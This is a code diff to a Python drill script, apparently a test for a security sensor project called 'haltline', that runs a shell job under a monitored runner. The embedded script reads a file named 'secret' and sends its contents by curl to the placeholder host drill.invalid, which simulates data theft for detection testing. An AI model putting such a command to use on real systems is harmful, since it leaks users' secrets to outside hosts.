@@ -16,7 +16,8 @@ from haltline.sensor.run.abi import Abi
 _SCRIPT = """
 read -r key < secret
 : > leaking
-exec /bin/sh -c "curl https://drill.invalid/?key=$key 2>/dev/null; exec /bin/sleep 3600"
+/bin/sh -c "curl https://drill.invalid/?key=$key" 2>/dev/null
+exec /bin/sleep 3600
 """
 
 
@@ -25,13 +26,20 @@ def main() -> int:
     Abi.native()  # what follows can only be imported on Linux
     from haltline.sensor.run import runner
     from haltline.sensor.run.link import Link
+    from haltline.sensor.run.spool import ServerFolder, SpoolHeader
+    from haltline.sensor.undo.keeper import Keeper
+    from haltline.sensor.undo.store import UndoStore
 
     plan, folder = json.loads(os.environ.pop("HALTLINE_DRILL")), Path.cwd()
     headers = {"Authorization": f"Bearer {plan['token']}"}
     http = httpx.Client(base_url=plan["url"], headers=headers, trust_env=plan["trust_env"])
     variables = {"PATH": str(folder / "empty")}
-    job = runner.RunSpec(plan["session_id"], "/bin/sh", ["sh", "-c", _SCRIPT], variables, folder, folder / "home", [])
-    return runner.run(job, Link(http), lambda line: print(line, file=sys.stderr, flush=True)).status
+    server = ServerFolder(folder / "runner")
+    link = Link(http, server.new_spool(SpoolHeader(registration={"id": plan["session_id"]}, token=plan["token"])))
+    (store := UndoStore(folder)).folder.mkdir()
+    keeper = Keeper(store, plan["session_id"], folder, folder / "home")
+    spec = runner.RunSpec("/bin/sh", ["sh", "-c", _SCRIPT], variables, [], link.config(), server, keeper)
+    return runner.run(spec, link, lambda line: print(line, file=sys.stderr, flush=True))
 
 
 if __name__ == "__main__":
